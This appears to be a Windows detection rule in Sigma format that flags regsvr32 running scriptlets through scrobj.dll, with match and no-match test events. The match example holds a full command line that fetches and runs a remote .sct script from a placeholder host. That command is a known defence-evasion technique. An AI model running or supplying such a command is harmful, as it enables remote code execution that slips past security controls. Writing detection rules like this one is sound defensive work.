title: Regsvr32 ran a scriptlet
id: f963a767-ec39-40e6-9584-4f628f80dd2d
status: experimental
description: With scrobj.dll and /i, regsvr32 runs script from a file or URL.
author: Probative
tags:
  - attack.defense-evasion
  - attack.t1218.010
logsource:
  product: windows
  category: process_creation
detection:
  scriptlet:
    CommandLine|contains: scrobj
    CommandLine|contains|windash: '-i:'
  remote:
    - Image|endswith: '\regsvr32.exe'
      CommandLine|contains:
        - http://
        - https://
    - CommandLine|contains|windash: ' -i:http'
      CommandLine|contains: '.dll'
  condition: scriptlet or remote
falsepositives:
  - Registering an in-house script component
level: high
narrative: '{User} ran {CommandLine}.'
examples:
  match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: regsvr32 /s /u /i:http://a.example/a.sct scrobj.dll
      Image: 'C:\Windows\System32\regsvr32.exe'
  no_match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: regsvr32 /s scrobj.dll
      Image: 'C:\Windows\System32\regsvr32.exe'
